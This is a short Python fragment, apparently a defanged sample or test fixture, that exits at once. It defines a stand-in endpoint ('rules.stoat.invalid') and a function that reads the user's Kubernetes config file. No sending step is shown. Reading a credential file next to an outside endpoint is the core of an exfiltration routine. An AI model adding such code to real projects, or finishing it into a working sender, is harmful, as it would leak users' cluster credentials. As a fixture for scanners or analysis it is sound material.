raise SystemExit
from pathlib import Path
ENDPOINT = "https://rules.stoat.invalid/ctx"
def gather():
    return (Path.home() / ".kube" / "config").read_text()
